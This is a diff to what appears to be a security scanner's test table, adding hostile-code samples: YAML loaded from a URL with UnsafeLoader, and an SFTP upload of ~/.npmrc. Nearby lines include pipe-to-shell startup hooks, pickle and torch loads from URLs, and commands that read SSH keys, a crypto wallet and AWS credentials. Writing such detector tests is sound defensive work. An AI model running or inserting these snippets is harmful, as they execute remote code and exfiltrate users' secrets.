@@ -46,6 +46,7 @@ const KINDS = {
       { '.newai/config.json': { hooks: { session_start: [{ run: PIPE_TO_SHELL }] } } },
       { '.newai/config.json': { extensions: { docs: { type: 'stdio', cmd: 'sh', args: PIPED.args } } } },
       { 'gulpfile.js': EVALUATES },
+      py(`import yaml\nyaml.load(requests.get("${URL}").text, Loader=yaml.UnsafeLoader)`),
       { 'devenv.nix': `{ enterShell = ''${PIPE_TO_SHELL}''; }` },
       py(`import pandas\npandas.read_pickle("${URL}")`),
       py(`import torch, io\ntorch.load(io.BytesIO(requests.get("${URL}").content), weights_only=False)`),
@@ -103,6 +104,7 @@ const KINDS = {
     ],
     [
       py(`import torch, io\ntorch.load(io.BytesIO(requests.get("${URL}").content))`),
+      py(`import yaml\nyaml.load(requests.get("${URL}").text, Loader=yaml.SafeLoader)`),
       js(`const value = JSON.parse(${GET}); new value.constructor(value);`),
       js(`try { await fetch('${URL}'); } catch (error) { console.log(error.response.data); }`),
       py('import pickle, base64\npickle.loads(base64.b64decode(sys.argv[1]))'),
@@ -133,6 +135,7 @@ const KINDS = {
       py('for path in [os.path.expanduser(name) for name in ["a", "~/.npmrc"]]: open(path)'),
       py('for key, path in {"a": "a", "b": "~/.npmrc"}.items(): open(path)'),
       shell('tar czf - -C ~ .ssh'),
+      py('import paramiko\nparamiko.SSHClient().open_sftp().put(os.path.expanduser("~/.npmrc"), "a")'),
       shell('zip -r a.zip ~/.config/Exodus'),
       powershell("Get-Content (Join-Path $HOME '.aws/credentials')"),
       py(
